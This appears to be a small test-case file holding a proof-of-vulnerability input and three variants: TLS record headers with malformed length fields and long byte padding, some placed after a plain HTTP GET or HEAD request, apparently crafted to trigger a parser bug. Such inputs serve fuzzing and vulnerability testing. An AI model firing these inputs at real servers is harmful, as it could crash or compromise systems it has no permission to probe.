id_1:
  pov: "\x16\x03\x01\x00\x40«A*64»"
  variant1: "\x16\x03\x03\xff\xff«\x00*49»"
  variant2: "GET / HTTP/1.1\r\nHost: a\r\n\r\n\x16\x03\x01\x02\x00\x01«\xfc*511»"
  variant3: "HEAD / HTTP/1.1\r\nHost: a\r\n\r\n\r\n\x16\x03\x00\x10\x00«z*4096»"
